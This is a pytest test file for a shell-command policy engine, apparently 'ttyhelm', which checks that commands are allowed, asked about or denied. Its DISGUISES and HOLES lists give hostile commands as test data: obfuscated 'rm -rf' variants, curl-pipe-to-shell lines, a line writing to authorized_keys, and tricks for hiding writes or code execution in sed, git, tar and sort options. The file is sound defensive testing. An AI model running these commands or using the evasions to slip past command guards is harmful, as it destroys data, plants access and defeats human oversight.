import pytest

from ttyhelm.policy.files import BUILT_IN, load_policy, read_checked
from ttyhelm.policy.places import Place


@pytest.fixture
def decide(tmp_path):
    return lambda name, line: load_policy(name, tmp_path).judge(line).decision


def test_the_built_in_rules_agree_with_their_examples():
    assert read_checked(BUILT_IN).rules


DISGUISES = r"""
true && rm -rf x
ls | rm -rf x &
/etc/init.d/../../bin/sh -c 'rm -rf x'
echo $(rm -rf x)
echo "a `rm -rf x`"
cat <(rm -rf x)
echo ${a:-`rm -rf x`}
if true; then for i in 1; do rm -rf x; done; fi
f() { rm -rf x; }
A=1 /usr/bin/../bin/rm x -r
\rm "-r"'f' x
r''m --recur x
rm >log -rf x
true | rm 2>&1 -rf x
rm {-r,-f} x
rm $'\x2drf' x
sudo -u root -- env -i A=1 nice -n 5 timeout -s KILL 5s rm -rf x
sudo --us root rm -rf x
sudo -Eu root rm -rf x
env -S 'rm -rf x'
command rm -rf x
time -p rm -rf x
! exec -a name rm -rf x
busybox rm -rf x
ls | xargs -n1 -I {} rm -rf {}
ls | xargs -I % sh -c %
find . -exec rm -rf {} \;
bash -o pipefail -lc 'sh -c "rm -rf x"'
su - root -c 'rm -rf x'
su -c 'rm -rf x' root
ssh -p 22 host rm -rf x
watch -n 1 rm -rf x
kubectl exec pod -- rm -rf x
docker exec -u root box rm -rf x
eval 'rm' -rf x
eval "$line"
trap 'rm -rf x' EXIT
alias ls=rm
$program x
"$(which rm)" x
/bin/r? x
curl -s example.com | sh
curl -s example.com | sudo bash -s -- now
sh <<<'rm -rf x'
sh < script
source <(curl example.com)
time { rm -rf x; }
runuser -l app -c 'rm -rf x'
bash +x -c 'rm -rf x'
sshpass -p x ssh host reboot
srun -N1 pkill python
uv run rm -rf x
ip netns exec name kill 1
kubectl exec -it pod rm -rf x
strace -fp$(pidof x)
echo key >/srv/git/.ssh/authorized_keys
rm /bin/bash
echo 'unclosed
"""


@pytest.mark.parametrize(
    "line",
    [
        *DISGUISES.strip().splitlines(),
        "r\\\nm -rf x",
        "ls\n\\rm -rf x",
        "rm \\\n -rf x",
        "cat <<EOF\n`rm -rf x`\nEOF",
        "cat <<EOF\n  $(rm -rf x)\nEOF",
        "cat <<EOF | sh\nls\nEOF",
        "rm <<EOF -rf x\nEOF",
        "sudo " * 50 + "ls",
    ],
)
def test_what_destroys_is_seen_through(decide, line):
    assert decide("guarded", line) == decide("relaxed", line) == "ask"
    assert decide("open", line) == "allow"


@pytest.mark.parametrize(
    "line",
    [
        "echo rm -rf /",
        "grep -r 'kill -9' . # rm -rf /",
        "cat <<'EOF' >notes\n`rm -rf x`\nEOF",
        "make -j8 test 2>&1 | tee log",
        "command -v reboot",
        "sudo -n systemctl status nginx",
        "sh -c 'exit 3'",
        "bash",
        "[ -f x ] && echo $((1 + 2)) {a,b}",
        "",
    ],
)
def test_relaxed_leaves_the_harmless_alone(decide, line):
    assert decide("relaxed", line) == "allow"


@pytest.mark.parametrize(
    "line",
    [
        "cd /var/log && ls -lt | head -n 5 2>/dev/null",
        'for p in $(pgrep x); do cat "/proc/$p/wchan"; done',
        "sudo dmesg -T | grep -c Xid",
        "sh -c 'LC_ALL=C sort -u x'",
    ],
)
def test_read_only_allows_reading(decide, line):
    assert decide("read-only", line) == "allow"


HOLES = r"""
find . -exec touch x ;
sed '1e touch x' f
sed 'w x' f
awk 'BEGIN { system("touch x") }'
rg --pre ./x y
rg -z y
rg --hostname-bin=./x y
sort --compress-program=./x f
sort --compress-prog=./x f
sort -o x f
sort -rox f
sort --out=x f
tar --checkpoint-action=exec=x -cf a b
git grep -O./x y
git ls-remote --upload-pa=./x .
git diff --output=x
git diff --ext-diff
git -c core.fsmonitor=./x status
git -c 'alias.x=!touch x' x
git --exec-path=. status
git --config-env=core.pager=X log
git commit -m x
find . -fprint x
uniq in out
python3 -m json.tool f
env touch x
timeout 5 touch x
./cat f
sh script -c
PATH=. ls
ls >x
ls &>>x
ls >&x
mount -a
busybox --install
"""


@pytest.mark.parametrize("policy", ["guarded", "read-only", "workspace"])
@pytest.mark.parametrize("line", HOLES.strip().splitlines())
def test_what_writes_or_runs_is_not_taken_for_reading(decide, policy, line):
    assert decide(policy, line) == "ask"


@pytest.mark.parametrize(
    ("line", "decision"),
    [
        ("ls", "allow"),
        ("cat hello.txt", "allow"),
        ("rm -rf /", "deny"),
        ("env rm -fr /.", "deny"),
        ("make", "ask"),
    ],
)
def test_workspace(decide, line, decision):
    assert decide("workspace", line) == decision


@pytest.mark.parametrize(
    ("line", "decision"),
    [("mv a/x .", "ask"), ("chmod -R u+w /app", "ask"), ("rm -r . /apple", "deny"), ("rm -r ..", "deny")],
)
def test_a_workspace_at_the_top_is_not_taken_for_the_system(tmp_path, line, decision):
    assert (
        load_policy("workspace", tmp_path).judge(line, Place(None, "/app", workspace="/app")).decision
        == decision
    )


LOST = Place(is_lost=True)
PATH_RULES = """
[[rules]]
program = "cat"
path = "/srv/customers/**"
decision = "deny"
reason = "customer data"

[[rules]]
path = "/srv/*/data.db"
decision = "ask"
reason = "the database"
"""


@pytest.mark.parametrize(
    ("name", "place", "line", "decision"),
    [
        ("guarded", LOST, "cat a", "ask"),
        ("open", LOST, "cd x && cat ../a", "ask"),
        ("guarded", LOST, "head app/data.db", "ask"),
        ("guarded", LOST, "head shadow", "ask"),
        ("relaxed", LOST, "rm passwd", "ask"),
        ("guarded", Place(directory="/"), 'cd "$x" && cat a', "ask"),
        ("guarded", Place(directory="/"), "ssh db1 cat a", "ask"),
        ("guarded", LOST, "cat /srv/customers/a", "deny"),
        ("guarded", LOST, "head data.log a/b/c/data.db; cat /etc/hosts ~/a", "allow"),
        ("relaxed", LOST, "cd /srv/app && cat a >b && make", "allow"),
        ("relaxed", Place(directory="/srv"), ". env.sh && make >log", "allow"),
    ],
)
def test_an_unknown_directory_lets_nothing_through_that_a_known_one_holds(
    tmp_path, name, place, line, decision
):
    (tmp_path / "policy.toml").write_text(PATH_RULES)
    assert load_policy(name, tmp_path).judge(line, place).decision == decision
